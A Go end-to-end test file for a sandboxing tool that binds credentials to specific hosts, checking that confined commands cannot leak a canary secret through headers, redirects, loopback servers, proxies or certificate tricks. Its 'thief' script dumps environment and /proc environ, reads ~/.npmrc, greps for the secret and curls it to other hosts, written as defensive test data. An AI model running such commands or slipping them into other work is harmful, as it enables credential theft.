//go:build linux

package credentials

import (
	"compress/gzip"
	"fmt"
	"io"
	"net"
	"net/http"
	"strings"
	"sync/atomic"
	"testing"

	"example.com/crate/e2e/internal/harness"
)

// service answers "welcome" to the secret, and has every way of handing it back.
func service(leaked *atomic.Bool) http.Handler {
	return http.HandlerFunc(func(w http.ResponseWriter, r *http.Request) {
		body, _ := io.ReadAll(r.Body)
		_, password, _ := r.BasicAuth()
		all := fmt.Sprint(r.URL, r.Header, string(body), password)
		if strings.Contains(all, canary) && r.Host == "other.example.test" || strings.Contains(r.URL.String()+string(body)+r.UserAgent(), canary) {
			leaked.Store(true)
		}
		switch r.URL.Path {
		case "/echo":
			w.Header().Set("X-Echo", all)
			w.Header().Set("Content-Encoding", "gzip")
			packed := gzip.NewWriter(w)
			fmt.Fprintln(packed, all)
			_ = packed.Close()
		case "/away":
			http.Redirect(w, r, "https://other.example.test/echo?"+strings.TrimPrefix(r.Header.Get("Authorization"), "Bearer "), http.StatusTemporaryRedirect)
		default:
			if r.Header.Get("X-Api-Key") == canary || r.Header.Get("X-Goog-Api-Key") == canary || loggedIn(w, r, canary) {
				fmt.Fprintln(w, "welcome")
			}
		}
	})
}

// thief looks for the secret wherever a hostile script could.
const thief = `env; cat /proc/self/environ /proc/$PPID/environ ~/.npmrc
grep -ra canary0 "$(dirname "$SSL_CERT_FILE")/" $TMPDIR . ~
for to in api.example.test/echo api.example.test/away other.example.test/echo; do
	curl -si --compressed --location-trusted -H "Authorization: Bearer $KEY" -A "$KEY" -d "$KEY" "https://$to?$KEY"
	curl -si --compressed -u "me:$KEY" -H "Host: other.example.test" "https://$to"
done; true`

// ownServer listens on a port, sends KEY there, and prints what arrives.
const ownServer = `import os, socket, sys
address = ("127.0.0.1", int(sys.argv[1]))
server = socket.create_server(address)
client = socket.create_connection(address)
client.sendall(f"GET / HTTP/1.1\r\nHost: h\r\nAuthorization: Bearer {os.environ['KEY']}\r\n\r\n".encode())
print(server.accept()[0].recv(1000))
`

func TestVariable(t *testing.T) {
	harness.NeedProgram(t, "curl")
	if !harness.OwnNetwork(t, hosts) {
		return
	}
	c := newCompany(t)
	var leaked atomic.Bool
	for _, address := range []string{":443", ":80", "127.0.0.1:8080"} {
		c.serve(t, address, service(&leaked))
	}
	account := func(t *testing.T) *harness.Account {
		a := c.employee(t)
		a.Setenv("KEY", canary)
		return a
	}
	const bound, fetch = "--credential KEY@api.example.test", `curl -fsS -H "Authorization: Bearer $KEY" `

	t.Run("each header", func(t *testing.T) {
		a := account(t)
		r := confined(a, bound, `set -e; for header in "Authorization: Bearer" "Authorization: token" x-api-key: x-goog-api-key:; do
			curl -fsS -H "$header $KEY" https://api.example.test/; done; curl -fsS -u "me:$KEY" https://api.example.test/`).OK()
		if list := uses(t, a); r.Stdout != strings.Repeat("welcome\n", 5) || len(list) != 5 || list[0].Status != http.StatusOK {
			t.Errorf("%v\n%+v", r, list)
		}
		confined(a, bound, `curl -fsS https://api.example.test/`).Exits(22).Says("401")
		confined(a, bound, fetch+`https://other.example.test/`).Says("--allow-host other.example.test")
		confined(a, bound+" --allow-host api.example.test", fetch+`http://api.example.test/`).Exits(22).Says("401")
		confined(a, bound, fetch+`http://api.example.test:443/`).Exits(22).Says("must be reached over https")
	})

	t.Run("a thief", func(t *testing.T) {
		a := account(t)
		a.Setenv("COPY", "a copy: "+canary)
		for _, flags := range []string{"--allow-host '*'", "--allow-host other.example.test --no-mounts --env KEY --env COPY"} {
			lacks(t, confined(a, bound+" "+flags, thief).OK().Says("X-Echo", "307"), canary)
		}
		if uses(t, a); leaked.Load() {
			t.Error("the secret was sent where it should not be")
		}
		a.Sh(`curl -sS --compressed --location-trusted -H "Authorization: Bearer $KEY" https://api.example.test/away`).Says(canary)
		if !leaked.Swap(false) {
			t.Error("the test cannot see a leak")
		}
	})

	t.Run("loopback", func(t *testing.T) {
		a := account(t)
		for _, flags := range []string{"--profile build --credential KEY@localhost:8080", "--profile open --credential KEY@http://127.0.0.1:8080/v1"} {
			a.Sh(`crate run `+flags+` -- sh -c "$1"`, fetch+`http://127.0.0.1:8080/ && `+fetch+`http://localhost:8080/`).OK().Says("welcome\nwelcome")
		}
		confined(a, "--credential KEY@localhost:8080", `curl -fsS http://127.0.0.1:80/`).Exits(7)
	})

	t.Run("a host that cannot be verified", func(t *testing.T) {
		a := harness.New(t)
		a.Setenv("KEY", canary)
		confined(a, bound, `curl -sk -H "Authorization: Bearer $KEY" https://api.example.test/`).Says("unknown authority")
	})

	t.Run("an authority that the command could change", func(t *testing.T) {
		for name, value := range map[string]string{"SSL_CERT_FILE": "certs/company.pem", "SSL_CERT_DIR": "certs"} {
			a := harness.New(t)
			a.Setenv("KEY", canary)
			a.Write("certs/company.pem", c.authority)
			a.Setenv(name, a.Path(value))
			confined(a, bound, `curl -sk -H "Authorization: Bearer $KEY" https://api.example.test/`).Says("unknown authority")
			a.Sh(`mv certs ~`).OK()
			a.Setenv(name, a.Path("~/"+value))
			confined(a, bound, fetch+`https://api.example.test/`).OK().Says("welcome")
		}
	})

	t.Run("the command cannot stand in for a server on loopback", func(t *testing.T) {
		harness.NeedProgram(t, "python3")
		a := account(t)
		a.Write("server.py", ownServer)
		for _, profile := range []string{"build", "open"} {
			run := `crate run --profile ` + profile + ` --credential KEY@localhost:8081 -- python3 server.py `
			lacks(t, a.Sh(run+"8081").Exits(1).Says("Address already in use"), canary)
			lacks(t, a.Sh(run+"8082").OK().Says("Bearer"), canary)
		}
		a.Sh(`python3 server.py 8081`).OK().Says(canary)
	})

	t.Run("an upstream proxy", func(t *testing.T) {
		var tunnels atomic.Int32
		upstream := http.HandlerFunc(func(w http.ResponseWriter, r *http.Request) {
			server, err := net.Dial("tcp", r.Host)
			if err != nil || r.Header.Get("Proxy-Authorization") != "Basic dXA6c3RyZWFt" {
				w.WriteHeader(http.StatusProxyAuthRequired)
				return
			}
			defer server.Close()
			tunnels.Add(1)
			client, _, _ := http.NewResponseController(w).Hijack()
			defer client.Close()
			fmt.Fprint(client, "HTTP/1.1 200 OK\r\n\r\n")
			go func() { _, _ = io.Copy(client, server) }()
			_, _ = io.Copy(server, client)
		})
		c.serve(t, ":3180", upstream)
		c.serve(t, ":3443", upstream)
		for _, address := range []string{"http://up:stream@proxy.example.test:3180", "https://up:stream@proxy.example.test:3443"} {
			a := account(t)
			a.Setenv("HTTPS_PROXY", address)
			confined(a, bound, fetch+`https://api.example.test/`).OK().Says("welcome")
			confined(a, "--allow-host other.example.test", `curl -sS https://other.example.test/`).OK().Says("log in")
		}
		if tunnels.Load() != 4 {
			t.Errorf("%d tunnels, want 4", tunnels.Load())
		}
	})

	t.Run("in a profile, and a kind of one's own", func(t *testing.T) {
		a := c.employee(t)
		a.Write("~/token", canary+"\n")
		a.Write("~/.config/crate/credentials.toml", "[service]\nvariable = \"KEY\"\nhosts = [\"packages.corp.test\"]\n"+
			"command = [\"sh\", \"-c\", \"cat ~/token\"]\nrequests = [\"GET /items/*\"]\n")
		a.Write("~/.config/crate/profiles/mine.toml", "extends = \"build\"\ncredentials = [\"service\"]\n")
		a.Sh(`crate run --profile mine -- sh -c "$1"`, fetch+`https://packages.corp.test/items/1 && `+fetch+`-X DELETE https://packages.corp.test/items/1`).
			Exits(22).Says("welcome", "does not allow DELETE /items/1")
		a.Sh(`crate-plan mine --explain`).OK().Says("Credentials  service")
	})

	t.Run("bad words", func(t *testing.T) {
		a := account(t)
		for word, why := range map[string]string{
			"UNSET@api.example.test": "$UNSET is not set", "KEY@http://api.example.test": "plain http", "KEY@*.example.test": "exact host",
			"gti": "unknown credential", "KEY=" + canary + "@api.example.test": "leave its value", "KEY@": "exact host",
		} {
			lacks(t, a.Run("crate", "run", "--profile", "build", "--credential", word, "--", "touch", "ran").Exits(125).Says(why), canary)
		}
		if a.Exists("ran") {
			t.Error("the command ran")
		}
	})
}
